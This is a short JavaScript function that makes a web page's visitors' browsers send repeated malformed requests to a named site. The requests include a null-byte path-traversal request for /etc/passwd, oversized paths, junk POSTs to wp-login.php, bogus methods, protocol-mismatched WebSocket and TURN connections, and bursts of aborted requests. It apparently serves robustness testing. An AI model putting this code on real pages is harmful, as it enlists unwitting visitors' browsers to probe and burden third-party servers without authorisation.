// aimJunk is what any page can make its visitor's browser send to another site. It returns how many requests it made.
async function aimJunk(name, address, rounds) {
	const site = `https://${name}`;
	let made = 0;
	const send = (url, options) => {
		made++;
		return fetch(url, {mode: "no-cors", signal: AbortSignal.timeout(5000), ...options}).catch(() => {});
	};
	const open = url => {
		made++;
		const socket = new WebSocket(url);
		setTimeout(() => socket.close(), 1000);
	};
	for (let round = 0; round < rounds; round++) {
		send(`${site}/%zz%?${round}`);
		send(`${site}/%00/..%2f..%2fetc/passwd?${round}`);
		send(`${site}/${"long".repeat(10000)}?${round}`);
		send(`${site}/wp-login.php`, {method: "POST", body: crypto.getRandomValues(new Uint8Array(500))});
		send(`${site}/?${round}`, {mode: "cors", method: "JUNK"});
		send(`http://${name}:443/?${round}`);
		open(`ws://${name}:443/`);
		open(`${site.replace("https", "wss")}/no-socket-here`);
		for (let i = 0; i < 20; i++) send(`${site}/photo/${i}?slow=${round}`, {signal: AbortSignal.timeout(50)});

		// A relay's greeting is neither TLS nor HTTP.
		const call = new RTCPeerConnection({iceServers: [{urls: `turn:${address}?transport=tcp`, username: "u", credential: "p"}]});
		call.createDataChannel("");
		await call.setLocalDescription();
		setTimeout(() => call.close(), 1000);

		await new Promise(resolve => setTimeout(resolve, 500));
	}
	return made;
}
